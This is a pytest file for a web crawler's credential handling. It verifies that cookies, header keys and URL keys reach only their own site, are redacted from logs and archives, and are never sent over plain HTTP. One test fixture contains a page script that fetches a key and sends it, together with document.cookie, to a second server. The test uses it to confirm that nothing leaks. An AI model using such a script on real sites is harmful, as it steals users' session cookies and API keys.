"""What the user is entitled to send goes to its own site, and nowhere else."""

import gzip
import json

import pytest
from scrapy import Request
from scrapy.http import Response

from smartcrawler.downloader.credentials import Signer
from smartcrawler.options.credentials import Credential, read_credentials
from tests.support.repository import Repository
from tests.support.sites import BIRD_TEXT, Reply, as_json, page, redirect

SECRETS = ("c00kie-value", "header-k3y", "param/k3y", "param%2Fk3y", "renewed-c00kie")


def entitle(project, site):
    entry = f'["{site.name}"]\ncookie = "session=c00kie-value; terms=1"\nheaders = {{ X-API-Key = "header-k3y" }}\nparams = {{ api_key = "param/k3y" }}'
    (project.folder.parent / "credentials.toml").write_text(entry)
    project.configure(credentials=project.folder.parent / "credentials.toml", warc_dir=project.folder / "warc")


def is_entitled(visit):
    has_cookie = "c00kie" in visit.headers.get("cookie", "") and visit.headers.get("x-api-key") == "header-k3y"
    return has_cookie and visit.target.count("api_key=param%2Fk3y") == 1


def all_that_is_kept(project, crawl, other):
    files = [file for file in project.folder.rglob("*") if file.is_file()]
    contents = [gzip.decompress(file.read_bytes()) if file.suffix == ".gz" else file.read_bytes() for file in files]
    return "".join([crawl.out, crawl.err, str(other.log), *(content.decode("latin-1") for content in contents)])


def test_a_credential_is_in_no_feed_log_database_archive_or_other_request(project, serve):
    books, other = Repository().matching(), serve({"*": page()})

    def api(visit):
        if not is_entitled(visit):
            return Reply("", 401)
        start = int(visit.given.get("at", 0))
        found = [each | {"seen_by": visit.headers["x-api-key"]} for each in books if visit.given["q"] in each["title"]]
        following = (
            f"/api?q={visit.given['q']}&api_key=param%2Fk3y&at={start + 10}" if start + 10 < len(found) else None
        )
        body = gzip.compress(json.dumps({"items": found[start : start + 10], "next": following}).encode())
        return Reply(
            body,
            headers={
                "Content-Type": "application/json",
                "Content-Encoding": "gzip",
                "Set-Cookie": "session=renewed-c00kie",
            },
        )

    site = serve({"/api": api, "/away": lambda visit: redirect(other.url + visit.target)})
    entitle(project, site)
    seeds = f"{site.url}/api?api_key=param%2Fk3y&q={{query}} {site.url}/away {other.url}"

    crawl = project.crawl("surface", "-L", "DEBUG", seeds=seeds, settings={"COOKIES_DEBUG": 1})

    assert len(crawl.rows("record")) == 25
    assert "/away" in other.paths
    assert "renewed-c00kie" in site.log[-1].headers["cookie"]
    assert [secret for secret in SECRETS if secret in all_that_is_kept(project, crawl, other)] == []


def test_a_pages_script_gets_its_data_but_cannot_pass_the_credential_on(chromium, project, serve):
    other = serve({"*": as_json({})})
    script = f"fetch('/data').then(r => r.json()).then(d => fetch('{other.url}/x?k=' + d.key + document.cookie))"
    site = serve({"/": page(body=f"{BIRD_TEXT}<script>{script}</script>"), "/data": as_json({"key": "header-k3y"})})
    entitle(project, site)

    crawl = project.crawl("in_site", seeds=f"{site.url} {other.url}", render="always")

    assert [is_entitled(visit) for visit in site.log if visit.path == "/data"] == [True]
    assert "/x" in other.paths
    assert [secret for secret in SECRETS if secret in all_that_is_kept(project, crawl, other)] == []


def test_a_site_that_wanted_its_terms_accepted_is_harvested_once_the_cookie_is_given(project, serve):
    pages = Repository().pages('<a href="/oai">OAI-PMH</a>')
    terms = page(
        "Terms of use",
        '<p>You must accept the terms of use to continue.</p><form method="post"><button>I accept</button></form>',
    )
    site = serve(pages | {"/": lambda visit: pages["/"] if is_entitled(visit) else terms})
    assert project.crawl("surface", seeds=site.url).rows("record") == []
    entitle(project, site)

    assert len(project.crawl("surface", seeds=site.url).rows("record")) == 25


def test_a_key_in_a_seed_is_sent_and_kept_nowhere(project, serve):
    def api(visit):
        found = [
            each | {"url": f"/book?key={each['id']}&apikey=k3y"}
            for each in Repository().matching(visit.given.get("q", ""))
        ]
        return as_json({"total": len(found), "items": found}) if "k3y" in visit.target else Reply("", 401)

    template, endpoint = serve({"/api": api}), serve({"/api": api})
    seeds = f"{template.url}/api?apikey=k3y&q={{query}} {endpoint.url}/api?access_token=long-k3y-0123&apikey=k3y"
    project.configure(warc_dir=project.folder / "warc")

    crawl = project.crawl("surface", "-L", "DEBUG", seeds=seeds, details="false")

    assert (len(crawl.rows("record")), {row["protocol"] for row in crawl.rows("form")}) == (50, {"json"})
    assert ("2 databases" in crawl.out, "but not stored" in crawl.err) == (True, True)
    assert "k3y" not in all_that_is_kept(project, crawl, serve({}))


@pytest.mark.parametrize("secret", ["x7k2p", "swordfish"])
def test_a_short_or_wordlike_secret_is_masked_where_it_is_a_whole_value(secret):
    signer, request = Signer(Credential(headers={"Key": secret}, cookies={"terms": "1"})), Request("http://a.test/")
    body = '<a href="/r?id=1&k={0}">Two {1} in {1}es</a> <a href=/u/{0}/r>x</a> {{"by": "{0}", "to": "%3Fk%3D{0}%26a"}}'

    cleaned = signer.cleaned(Response(request.url, body=body.format(secret, secret).encode()), request)

    assert cleaned.body.decode() == body.format("REDACTED_Key_", secret)
    assert signer.signed(Request("http://a.test/r?k=REDACTED_Key_")).url == f"http://a.test/r?k={secret}"


@pytest.mark.parametrize("joint", ["&", "&amp;", "\\u0026"])
@pytest.mark.parametrize("place", range(3))
def test_a_key_is_taken_out_of_a_link_wherever_it_stands(joint, place):
    signer, request, pairs = Signer(Credential(params={"k": "secret-1"})), Request("http://a.test/"), ["a=1", "b=2"]
    body = f'"/r?{joint.join([*pairs[:place], "k=secret-1", *pairs[place:]])}" "/r?k=secret-1"'

    assert (
        signer.cleaned(Response(request.url, body=body.encode()), request).body.decode() == f'"/r?a=1{joint}b=2" "/r"'
    )


def test_a_setting_among_the_cookies_garbles_no_value():
    signer, request = Signer(Credential(cookies={"lang": "english", "view": "list"})), Request("http://a.test/")
    body = b'{"language": "english", "next": "/list?page=2"}'

    assert signer.cleaned(Response(request.url, body=body), request).body == body


def test_a_site_that_was_asked_by_https_gets_nothing_in_the_clear():
    signer = Signer(Credential(headers={"X-Key": "secret-1"}))

    sent = [signer.signed(Request(f"{scheme}://example.org/")).headers.get("X-Key") for scheme in ("https", "http")]

    assert sent == [b"secret-1", None]


@pytest.mark.parametrize(
    "text",
    [
        '[a.org]\ncookie = "s=k3y"',
        '["a.org"]\ncookie = k3y',
        '["a.org"]\ncookie = "k3y"',
        '["a.org"]\nheaders = { A = "k3y\\n" }',
    ],
)
def test_a_bad_file_is_refused_without_quoting_it(text, tmp_path):
    (tmp_path / "file.toml").write_text(text)

    with pytest.raises(ValueError, match=r"^(?!.*k3y).*(?:site|TOML|cookie)"):
        read_credentials(tmp_path / "file.toml")


@pytest.mark.parametrize(
    "echo", ["KEY1/a%2Bb%3d", "KEY1%252Fa%252Bb%253D", "KEY1\\/a\\u002Bb=", "KEY1&#x2F;a&#43;b&equals;"]
)
def test_a_secret_is_masked_however_it_is_escaped(echo):
    signer, request = Signer(Credential(params={"key": "KEY1/a+b="})), Request("http://a.test/")

    cleaned = signer.cleaned(Response(request.url, body=f"/dl?k={echo} end".encode()), request)

    assert cleaned.body == b"/dl?k=REDACTED_key_ end"
